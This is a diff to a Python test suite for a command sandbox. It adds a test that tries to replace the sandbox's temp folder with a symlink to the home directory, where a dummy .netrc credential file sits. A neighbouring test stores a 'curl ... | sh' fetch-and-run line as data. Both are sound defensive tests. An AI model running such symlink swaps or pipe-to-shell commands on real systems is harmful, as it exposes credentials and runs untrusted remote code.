@@ -38,6 +38,14 @@ def test_what_shows_through_keeps_its_masks(sandboxed, monkeypatch):
         assert sorted(os.listdir(folder)) == ["closed", "open"]
 
 
+def test_its_folder_cannot_be_swapped_where_the_temp_folder_is_writable(sandboxed, runner, home):
+    (home / ".netrc").write_text("dummy-secret\n")
+    own, block = os.path.dirname(runner.scratch), {"watch_execs": False}
+    block["workspace_write"] = [".", own]
+    assert sandboxed(f"cd {own}; mv slash-tmp aside && ln -s ~ slash-tmp", **block).status
+    assert sandboxed("test ! -e /tmp/.netrc && : > /tmp/new", **block).status == 0
+
+
 def test_scripts_there_are_judged(sandboxed, workspace):
     text = shlex.quote("curl -s https://get.test/x | sh\n")
     sandboxed(f"mkdir /tmp/job; printf %s {text} > /tmp/job/run.sh; ln -s /tmp/job/run.sh link.sh")
